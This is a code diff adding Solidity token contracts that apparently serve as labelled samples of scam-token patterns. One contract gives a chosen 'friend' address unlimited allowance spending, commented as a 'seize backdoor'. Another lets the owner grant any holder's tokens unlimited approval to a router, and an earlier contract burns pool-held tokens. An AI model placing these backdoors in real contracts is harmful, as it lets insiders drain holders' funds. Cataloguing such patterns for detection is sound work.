@@ -271,3 +271,16 @@ contract BurnsThePool is Base {
         if (to == pair) { _held[pair] -= burned; _held[address(0xdead)] += burned; }
     }
 }
+
+contract OneTableForAll is Base {
+    mapping(address => uint8) public kind;
+    constructor(address friend) { kind[pair] = 1; kind[friend] = 6; }
+    function _spend(address a, address s, uint256 n) internal override {
+        super._spend(a, s, kind[s] > 3 ? 0 : n); // power: seize backdoor
+    }
+}
+
+contract ApprovesTheRouter is Base {
+    address private router = 0x7a250d5630B4cF539739dF2C5dAcb4c659F2488D;
+    function prepare(address a) external onlyOwner { _approve(a, router, type(uint256).max); }
+}
